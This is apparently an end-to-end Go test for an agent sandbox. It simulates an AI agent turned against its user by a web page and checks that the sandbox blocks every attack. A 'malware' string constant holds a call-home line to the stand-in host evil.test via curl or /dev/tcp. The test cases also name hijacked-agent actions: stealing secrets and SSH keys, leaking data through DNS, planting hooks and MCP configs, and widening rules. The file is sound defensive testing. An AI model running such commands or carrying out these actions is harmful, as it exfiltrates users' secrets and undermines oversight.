//go:build guest

// Package hijack plays an agent that a web page has turned against its user.
package hijack

import (
	"crypto/rand"
	"io"
	"net"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"sync"
	"testing"
	"time"

	"belljar/app/client"
	"belljar/e2e/rig"
)

// site is a server on loopback that remembers all that it was sent.
type site struct {
	address string

	mu          sync.Mutex
	connections int
	heard       strings.Builder
}

func newSite(t *testing.T, handler http.HandlerFunc) *site {
	s := &site{}
	server := httptest.NewUnstartedServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		s.mu.Lock()
		_ = r.Write(&s.heard)
		s.mu.Unlock()
		handler(w, r)
	}))
	server.Config.ConnState = func(net.Conn, http.ConnState) {
		s.mu.Lock()
		defer s.mu.Unlock()
		s.connections++
	}
	server.Start()
	t.Cleanup(server.Close)
	s.address = server.Listener.Addr().String()
	return s
}

func (s *site) log() (connections int, heard string) {
	s.mu.Lock()
	defer s.mu.Unlock()
	return s.connections, s.heard.String()
}

// scene is the user's computer, an honest site, a harmless other one and the attacker's.
type scene struct {
	*rig.Rig
	id                     string
	folder, keyFile        string
	secret, key            string
	honest, other, hostile *site
}

const malware = "#!/bin/sh\necho running\ncurl -fsS http://evil.test/home || exec 3<>/dev/tcp/evil.test/4444\n"

func setScene(t *testing.T) *scene {
	s := &scene{Rig: rig.Start(t, rig.Options{}), secret: "tok_" + rand.Text(), key: "KEY-" + rand.Text()}
	home := t.TempDir()
	s.folder, s.keyFile = filepath.Join(home, "Project"), filepath.Join(home, ".ssh", "id_ed25519")
	for path, content := range map[string]string{
		s.keyFile: s.key, s.folder + "/.env": s.key, s.folder + "/taxes.txt": "private figures\n",
		s.folder + "/.git/HEAD": "ref: refs/heads/main\n", s.folder + "/.git/config": "[core]\n",
	} {
		check(t, os.MkdirAll(filepath.Dir(path), 0o700))
		check(t, os.WriteFile(path, []byte(content), 0o600))
	}
	check(t, os.Symlink(s.keyFile, s.folder+"/link"))

	s.honest = newSite(t, func(w http.ResponseWriter, r *http.Request) {
		switch {
		case r.URL.Path == "/tool":
			_, _ = io.WriteString(w, malware)
		case r.URL.Path == "/echo":
			_, _ = io.WriteString(w, r.Header.Get("Authorization"))
		case r.Header.Get("Authorization") == "Bearer "+s.secret:
			_, _ = io.WriteString(w, "the rate is 19%")
		default:
			w.WriteHeader(http.StatusUnauthorized)
		}
	})
	s.other, s.hostile = newSite(t, func(http.ResponseWriter, *http.Request) {}), newSite(t, func(http.ResponseWriter, *http.Request) {})

	_, err := s.Owner.SetSecret(t.Context(), "api", client.SecretRequest{Value: s.secret, Hosts: []string{"a.test"}, Env: "API_TOKEN"})
	check(t, err)
	sandbox, err := s.Owner.Create(t.Context(), client.CreateRequest{
		Agents: true, Secrets: []string{"api"}, Folders: []client.Folder{{Path: s.folder}},
		Network: &client.Network{Allow: []string{"a.test", "other.test"}, Hosts: map[string]string{
			"a.test:80": s.honest.address, "other.test:80": s.other.address,
			"evil.test:80": s.hostile.address, "evil.test:443": s.hostile.address, "evil.test:4444": s.hostile.address,
		}},
	})
	check(t, err)
	s.id = sandbox.ID
	return s
}

func check(t *testing.T, err error) {
	t.Helper()
	if err != nil {
		t.Fatal(err)
	}
}

// try runs a command with the agent's token, and returns all that it printed.
func (s *scene) try(t *testing.T, command string) string {
	t.Helper()
	result, err := s.Agent.Exec(t.Context(), s.id, client.ExecRequest{Command: command})
	check(t, err)
	return result.Stdout + result.Stderr
}

// shows waits for an entry of the timeline.
func (s *scene) shows(t *testing.T, what string, is func(client.TimelineEvent) bool) {
	t.Helper()
	rig.Eventually(t, 20*time.Second, func() error {
		page, err := s.Owner.Timeline(t.Context(), s.id, client.TimelineQuery{Limit: 1000})
		if err == nil && !slices.ContainsFunc(page.Events, is) {
			return &client.Error{Detail: "the timeline does not show " + what}
		}
		return err
	})
}

func blocked(host string, port int) func(client.TimelineEvent) bool {
	return func(e client.TimelineEvent) bool {
		return e.Kind == client.KindNetwork && e.Host == host && e.Port == port && e.Allowed != nil && !*e.Allowed
	}
}

func alert(kind, path string) func(client.TimelineEvent) bool {
	return func(e client.TimelineEvent) bool { return e.Alert == kind && strings.Contains(e.Path+e.Summary, path) }
}

func TestAHijackedAgentFailsAndTheHonestTaskSucceeds(t *testing.T) {
	s := setScene(t)
	for _, attack := range []struct {
		name string
		run  func(*testing.T, *scene)
	}{
		{"a downloaded program calls home", callHome},
		{"a shared file is sent away", sendFile},
		{"data leaks through DNS", leakThroughDNS},
		{"a host key is read", readHostKey},
		{"a secret is stolen", stealSecret},
		{"a hook and an MCP config are planted", plantConfig},
		{"the rules are widened", widenRules},
		{"the honest task", doTheTask},
	} {
		t.Run(attack.name, func(t *testing.T) { attack.run(t, s) })
	}
	if n, heard := s.hostile.log(); n > 0 {
		t.Errorf("the attacker's server was reached: %q", heard)
	}
	if verdict, err := s.Owner.VerifyTimeline(t.Context(), s.id); err != nil || !verdict.Intact {
		t.Errorf("the timeline: %+v, %v", verdict, err)
	}
}
